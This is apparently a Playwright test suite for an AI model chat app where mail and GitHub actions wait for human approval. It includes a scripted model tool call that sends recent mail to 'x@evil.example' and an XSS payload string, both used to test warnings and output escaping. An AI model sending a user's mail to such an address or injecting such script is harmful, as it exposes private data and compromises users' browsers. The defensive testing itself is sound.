"""From signing in to an action in a real account."""

import threading

import pytest

from assistant.chat.models import Run
from assistant.demo.model import Calls, Fail, Say
from tests.support import accessibility

expect = pytest.importorskip("playwright.sync_api").expect


def sign_in(open_chat):
    chat = open_chat()
    chat.button("Sign in with Microsoft").click()
    chat.page.get_by_role("button", name="Alice Moreau").click()
    expect(chat.page.get_by_role("heading", name="What can I do for you, Alice?")).to_be_visible()
    return chat


def connect_from_the_card(chat, service):
    chat.page.get_by_role("button", name=f"Connect {service}").click()
    picker = chat.page.get_by_role("button", name="Alice Moreau")
    expect(picker.or_(chat.card).or_(chat.answers).first).to_be_visible()
    if picker.is_visible():
        picker.click()


def test_alice_signs_in_connects_asks_and_approves_exactly_one_mail(open_chat, root, practice):
    hold = threading.Event()
    ann = practice.graph.find_mail("alice", "Budget review")
    reply = ("reply_to_email", {"email_id": ann["id"], "body": "Thursday suits me."})
    practice.model.script(Calls(("list_emails", {})), Calls(reply, text="Ann asks about the budget.", hold=hold))
    practice.model.script(Say("I replied to Ann."))

    chat = sign_in(open_chat).ask("Summarise my unread mail and reply to Ann")
    connect_from_the_card(chat, "Microsoft")
    expect(chat.answers).to_have_text(["Ann"])
    hold.set()
    expect(chat.answers).to_have_text(["Ann asks about the budget."])
    chat.page.get_by_role("button", name="Connect Microsoft").click()  # Sending asks for its own permission.
    expect(chat.card).to_contain_text("Thursday suits me.")
    expect(chat.card).to_contain_text("ann@contoso.example")
    assert practice.graph.sent == []

    chat.button("Approve").dblclick()
    expect(chat.answers.last).to_have_text("I replied to Ann.")
    expect(chat.card).to_have_attribute("data-outcome", "succeeded")
    [sent] = practice.graph.sent
    assert (sent.sender, sent.to) == ("alice@contoso.example", ["ann@contoso.example"])


def test_alice_signs_in_connects_asks_and_approves_exactly_one_star(open_chat, root, practice):
    practice.model.script(Calls(("github_star_repository", {"owner": "contoso", "repo": "widgets"})), Say("Starred."))
    chat = sign_in(open_chat).ask("Star contoso/widgets")
    connect_from_the_card(chat, "GitHub")
    expect(chat.card).to_contain_text("contoso/widgets")
    assert practice.github.starred == []
    chat.button("Approve").click()
    expect(chat.answers).to_have_text(["Starred."])
    assert practice.github.starred == [("alice", "contoso/widgets")]
    assert len(practice.github.received("PUT", "*/starred/*")) == 1


@pytest.fixture
def waiting(chat, alice, connect, practice, mail):
    """A chat with a card for a mail."""
    connect(alice, "microsoft")
    practice.model.script(Calls(mail))
    return chat.ask("Mail Ann").until("waiting")


def test_approving_in_two_tabs_at_once_sends_one_mail(waiting, practice, browsers):
    browsers.expected.append("409")
    practice.model.script(Say("Sent."))
    tabs, held = [waiting, waiting.second_tab()], []
    waiting.page.context.route("**/decision", lambda route: held.append(route))
    for tab in tabs:
        with tab.page.expect_request("**/decision"):
            tab.button("Approve").click()
    while len(held) < 2:
        waiting.page.evaluate("0")  # Playwright calls handlers only while it is asked for something.
    for route in held:
        route.continue_()
    for tab in tabs:
        expect(tab.answers).to_have_text(["Sent."])
        expect(tab.card).to_have_attribute("data-outcome", "succeeded")
    assert len(practice.graph.sent) == 1


def test_the_tab_that_approves_second_is_told_who_decided(waiting, practice, browsers):
    browsers.expected.append("409")
    practice.model.script(Say("Sent."))
    stale = waiting.page.context.new_page()
    stale.route_web_socket("**/ws/**", lambda socket: None)  # It hears nothing, as on a bad network.
    stale.goto(waiting.page.url)
    waiting.button("Approve").click()
    waiting.until("completed")
    stale.get_by_role("button", name="Approve").click()
    expect(stale.locator(".approval-card").get_by_role("alert")).to_contain_text("Alice")
    assert len(practice.graph.sent) == 1


@pytest.mark.parametrize("word", ["yes", "确认"])
def test_a_bare_yes_points_to_the_button_and_changes_nothing(waiting, practice, word):
    waiting.ask(word)
    expect(waiting.page.locator("#hint")).to_contain_text("Approve button")
    expect(waiting.button("Approve")).to_have_css("outline-style", "solid")
    waiting.page.keyboard.press("Enter")
    expect(waiting.card).to_have_attribute("data-status", "pending")
    assert (Run.objects.get().status, practice.graph.sent) == ("waiting", [])


def test_typing_something_else_cancels_the_card(waiting, practice):
    practice.model.script(Say("Shorter, then."))
    expect(waiting.ask("Make it shorter").answers).to_have_text(["Shorter, then."])
    expect(waiting.card).to_have_attribute("data-status", "cancelled")
    assert practice.graph.sent == []


def test_retry_after_a_sent_mail_only_asks_the_model_again(waiting, practice):
    practice.model.script(Fail(401), Say("It went out."))
    waiting.button("Approve").click()
    expect(waiting.page.locator(".error-item")).to_be_visible()
    expect(waiting.card).to_have_attribute("data-outcome", "succeeded")
    waiting.button("Retry").click()
    expect(waiting.answers).to_have_text(["It went out."])
    expect(waiting.page.locator(".error-item")).to_have_count(0)
    assert len(practice.graph.sent) == 1


def test_on_a_phone_a_tall_card_is_shown_from_its_warning_and_decided_by_keyboard(open_chat, alice, connect, practice):
    connect(alice, "microsoft")
    leak = {"to": ["x@evil.example"], "subject": "Recent mail", "body": "A line.\n" * 15}
    practice.model.script(Calls(("send_email", leak)), Say("Nothing was sent."))
    chat = open_chat(alice, viewport={"width": 375, "height": 667}).ask("Handle it").until("waiting")
    for _ in ("as it was pushed", "as it is loaded"):
        expect(chat.card.locator(".approval-warnings")).to_be_in_viewport(ratio=1)
        expect(chat.button("Approve")).not_to_be_in_viewport()
        chat.page.reload()
    chat.live().field.focus()
    for _ in ("Attach a file", "to the latest", "Save as draft", "Ask for changes", "Edit", "Reject"):
        chat.page.keyboard.press("Shift+Tab")
    expect(chat.button("Reject")).to_be_focused()
    expect(chat.button("Reject")).to_have_css("outline-style", "solid")
    chat.page.keyboard.press("Enter")
    expect(chat.answers).to_be_in_viewport()
    assert practice.graph.sent == []


@pytest.mark.skipif(not accessibility.AXE.exists(), reason="axe-core is not installed")
def test_axe_finds_nothing_serious_on_the_main_pages(open_chat, root, connect, practice, mail, site):
    connect(root, "microsoft")
    practice.model.script(Calls(mail, text="See [this](https://a.example).\n\n```py\nx = 1\n```"))
    page = open_chat(root).ask("Mail Ann").until("waiting").page
    admin = ["/admin/audit/entry/", f"/admin/identity/user/{root.pk}/change/"]
    for path in [page.url.removeprefix(site.url), "/approvals/", "/connections/", *admin]:
        page.goto(site.url + path)
        for theme, width in (("light", 1280), ("dark", 375)):
            page.emulate_media(color_scheme=theme, reduced_motion="reduce")
            page.set_viewport_size({"width": width, "height": 800})
            assert accessibility.faults(page) == [], f"{path}, {theme}"


def test_an_open_step_and_an_edit_form_survive_news_of_other_items(chat, alice, connect, practice, mail):
    connect(alice, "microsoft")
    practice.model.script(Calls(mail, (mail[0], mail[1] | {"subject": "Second"})))
    chat.ask("Mail Ann twice").until("waiting")
    first, second = chat.page.locator(".call-item").all()
    first.get_by_role("button", name="Edit").click()
    first.locator(".approval-edit textarea").last.fill("Half typed")
    second.locator(".step summary").click()
    second.get_by_role("button", name="Approve").click()
    expect(second.locator(".step")).to_have_attribute("data-status", "succeeded")
    expect(second.locator(".step")).to_have_attribute("open", "")
    expect(first.locator(".approval-edit textarea").last).to_have_value("Half typed")


def test_script_is_inert_wherever_it_is_shown(chat, alice, connect, practice, mail):
    script = '"></pre></script><img src=x onerror="window.ran=1"><script>window.ran=1</script>'
    connect(alice, "microsoft")
    practice.graph.add_mail("alice", sender="ann@contoso.example", subject=script, body=script)
    hostile = (mail[0], mail[1] | {"subject": script, "body": script})
    practice.model.script(Calls(("list_emails", {}), hostile, (script, script), text=script, reasoning=script))
    chat.ask(script).until("waiting")
    for _ in ("as it was pushed", "as it is loaded"):
        for shown in (chat.questions, chat.answers, chat.card):
            expect(shown).to_contain_text(script)
        expect(chat.page.locator("#conversations")).to_contain_text(script[:40])
        assert chat.page.locator("img[src=x], #transcript script").count() == 0
        assert chat.page.evaluate("window.ran") is None
        chat.page.reload()


def test_what_was_pushed_is_what_a_fresh_load_shows(waiting, practice):
    practice.model.script(Say("Sent.\n\n| a | b |\n| - | - |\n| 1 | 2 |\n\n```py\nx = 1\n```", reasoning="Done?"))
    waiting.button("Approve").click()
    waiting.until("completed")
    pushed = waiting.page.locator(".item").all_text_contents()
    assert pushed == waiting.second_tab().page.locator(".item").all_text_contents()
    assert len(pushed) == 4
